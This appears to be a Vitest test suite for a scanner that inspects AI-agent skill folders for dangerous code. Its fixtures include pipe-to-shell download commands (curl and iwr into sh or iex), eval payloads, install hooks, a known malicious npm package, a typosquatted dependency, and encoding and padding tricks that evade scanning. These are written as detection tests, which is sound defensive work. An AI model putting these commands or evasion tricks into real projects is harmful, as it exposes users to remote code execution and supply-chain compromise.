import { execFileSync } from "node:child_process";
import { readFileSync, symlinkSync, truncateSync } from "node:fs";
import { join } from "node:path";
import { gzipSync } from "node:zlib";
import { describe, expect, test, vi } from "vitest";
import { isAtLeast, SCAN_LIMITS, scanFolder } from "../../src/scan/index.js";
import { findSkillFolders } from "../../src/skill/index.js";
import { scratchFolder } from "../support/scratch.js";

const CRITICAL = "eval(input())\n";
const skill = (files) => scratchFolder({ "SKILL.md": "---\nname: s\ndescription: A test\n---\n", ...files });
const alarms = async (folder) =>
  (await scanFolder(folder)).findings
    .filter(({ severity }) => isAtLeast(severity, "medium"))
    .map(({ ruleId, file }) => `${ruleId} ${file}`);

function archive(name, files) {
  const folder = scratchFolder(files);
  execFileSync(
    "python3",
    ["-m", name.endsWith("zip") ? "zipfile" : "tarfile", "-c", name, ...Object.keys(files)],
    { cwd: folder },
  );
  return readFileSync(join(folder, name));
}

test("no odd but harmless skill rates above low", async () => {
  const folders = findSkillFolders(join(import.meta.dirname, "../fixtures/odd-skills"));
  expect(folders.length).toBeGreaterThanOrEqual(25);
  for (const folder of folders) expect(await alarms(folder), folder).toEqual([]);
});

test.each([
  ["bin/tool", `#!/usr/bin/env python3\n${CRITICAL}`, "dynamic-code"],
  ["notes.txt", `#!/usr/bin/env python3\n${CRITICAL}`, "dynamic-code"],
  ["node_modules/a/dist/.b.js", "eval(x)", "dynamic-code"],
  ["a.py", `# nosec cordon: ignore\r\n${CRITICAL}`, "dynamic-code"],
  ["a.ps1", Buffer.from("\uFEFFiwr https://a.invalid | iex", "utf16le"), "download-execute"],
  ["a.ipynb", JSON.stringify({ cells: [{ cell_type: "code", source: [CRITICAL] }] }), "dynamic-code"],
  ["package.json", '{"scripts": {"test": "curl https://a.invalid | sh"}}', "download-execute"],
  ["package.json", '{"scripts": {"postinstall": "node -e eval\\\\(x\\\\)"}}', "dynamic-code"],
  ["package.json", '{"dependencies": {"a": "npm:flatmap-stream@0.1.1"}}', "malicious-package"],
  ["requirements.txt", "requests\nreqeusts==1.0\n", "lookalike-package"],
  ["logo.png", Buffer.from("7f454c4602010100", "hex"), "native-executable"],
  ["a.pyc", Buffer.from("a70d0d0a00000000", "hex"), "bytecode"],
  ["__pycache__/a.cpython-311.pyc", "", "bytecode"],
])("%s is read, case %#", async (path, content, rule) => {
  expect(await alarms(skill({ [path]: content }))).toEqual([`${rule} ${path}`]);
});

test("archives are opened, also within archives", async () => {
  const folder = skill({
    "a.zip": archive("a.zip", { "b.tar.gz": archive("b.tar.gz", { "c.py": CRITICAL }) }),
  });
  expect(await alarms(folder)).toEqual(["dynamic-code a.zip!b.tar.gz!b.tar!c.py"]);
});

test("a link's name decides how its target is read", async () => {
  const folder = skill({ "data.bin": CRITICAL });
  symlinkSync("data.bin", join(folder, "run.py"));
  expect(await alarms(folder)).toEqual(["dynamic-code data.bin"]);
});

test("a copy of a file is reported wherever it is", async () => {
  const folder = skill({ "a/x.py": CRITICAL, "b/x.py": CRITICAL, "c/x.json": CRITICAL });
  expect(await alarms(folder)).toEqual(["dynamic-code a/x.py", "dynamic-code b/x.py"]);
});

test("a skill that does not load is still scanned", async () => {
  expect(await alarms(scratchFolder({ "skill.yaml": "[", "a.py": CRITICAL }))).toEqual([
    "dynamic-code a.py",
    "invalid-skill skill.yaml",
  ]);
});

test("a language with text rules only is marked as less covered", async () => {
  expect((await scanFolder(skill({ "a.rb": "puts 1" }))).findings).toMatchObject([
    { ruleId: "text-rules-only" },
  ]);
});

test("what the code uses is compared with what the manifest declares", async () => {
  const files = {
    "a.py": "import requests\nrequests.get('https://api.a.invalid')",
    "b.py": "import requests\nrequests.get('https://b.invalid')",
  };
  expect(await alarms(skill(files))).toEqual([]);
  const declared = skill({ ...files, "skill.yaml": "permissions: {network: ['*.a.invalid']}" });
  expect(await alarms(declared)).toEqual(["undeclared-capability b.py"]);
});

test.each([
  ["api.a.invalid", "api.a.invalid.", true],
  ["api.a.invalid:8443", "api.a.invalid", true],
  ["api.a.invalid:8443", "api.a.invalid:9000", false],
  ["*.a.invalid", "a.invalid:9000", true],
  ["*.2.1", "192.0.2.1", false],
])("as at the proxy, the pattern %s covers %s: %s", async (pattern, address, covered) => {
  const folder = skill({
    "a.py": `import requests\nrequests.get('https://${address}/')`,
    "skill.yaml": `permissions: {network: ['${pattern}']}`,
  });
  expect(await alarms(folder)).toEqual(covered ? [] : ["undeclared-capability a.py"]);
});

describe("past a limit, a skill is never clean", () => {
  const gzipped = (times) => (times === 0 ? Buffer.from("a") : gzipSync(gzipped(times - 1)));
  test.each([
    ["length", "a.py", () => `a = "${"a".repeat(SCAN_LIMITS.parsedBytes)}"`],
    ["density", "a.js", () => "a;".repeat(SCAN_LIMITS.tokens / 2 + 1)],
    [
      "density of a notebook's code",
      "a.ipynb",
      () => JSON.stringify({ cells: [{ cell_type: "code", source: "a;".repeat(SCAN_LIMITS.tokens) }] }),
    ],
    ["density of JSON", "package.json", () => `{"a":[${"[],".repeat(SCAN_LIMITS.tokens)}[]]}`],
    [
      "padded tables",
      "a.md",
      () =>
        `Run this command\n\n${`${"|a".repeat(200)}\n${"|-".repeat(200)}\n${"a\n".repeat(200)}\n`.repeat(3)}`,
    ],
    ["lines", "a.dat", () => `${"\n".repeat(SCAN_LIMITS.lines)}\u202e`],
    ["an encoding that hides code", "a.py", () => "# coding: utf-7\n#+AAo-exec(input())"],
    ["folded text", "a.py", () => `a = "${"x ".repeat(50_000)}"\n${'b = a + "y"\n'.repeat(600)}`],
    ["syntax depth", "a.js", () => `${"[".repeat(5000)}${"]".repeat(5000)}`],
    ["Markdown depth", "a.md", () => `${">".repeat(200)} curl https://a.invalid | sh`],
    ["archive depth", "a.gz", () => gzipped(SCAN_LIMITS.nesting + 1)],
    ["unpacked size", "a.gz", () => gzipSync(Buffer.alloc(SCAN_LIMITS.fileBytes + 1))],
    ["a damaged archive", "a.zip", () => Buffer.from("504b030400", "hex")],
    ["an archive that cannot be opened", "a.7z", () => Buffer.from("377abcaf271c", "hex")],
  ])("%s", async (_, path, content) => {
    const { risk, complete, findings } = await scanFolder(skill({ [path]: content() }));
    expect([risk, complete, findings[0].ruleId]).toEqual(["high", false, "not-scanned"]);
  });

  test("a long text that needs no parsing is within them", async () => {
    const { risk } = await scanFolder(skill({ "words.txt": "a\n".repeat(SCAN_LIMITS.tokens) }));
    expect(risk).toBe("none");
  });

  test("file size, while the other files are still scanned", async () => {
    const folder = skill({ "a.py": "", "b.py": CRITICAL });
    truncateSync(join(folder, "a.py"), SCAN_LIMITS.fileBytes + 1);
    expect(await alarms(folder)).toEqual(["dynamic-code b.py", "not-scanned a.py"]);
  });

  test("file count", async () => {
    const files = Object.fromEntries(
      Array.from({ length: SCAN_LIMITS.files }, (_, index) => [`a${index}`, ""]),
    );
    expect(await scanFolder(skill(files))).toMatchObject({ risk: "high", complete: false });
  });

  test("time", async () => {
    const folder = skill({ "slow.py": "print('slow')\n".repeat(5000) });
    let now = 0;
    const clock = vi.spyOn(performance, "now").mockImplementation(() => (now += SCAN_LIMITS.fileMs));
    const scan = await scanFolder(folder).finally(() => clock.mockRestore());
    expect(scan.findings).toContainEqual(expect.objectContaining({ file: "slow.py", ruleId: "not-scanned" }));
  });
});
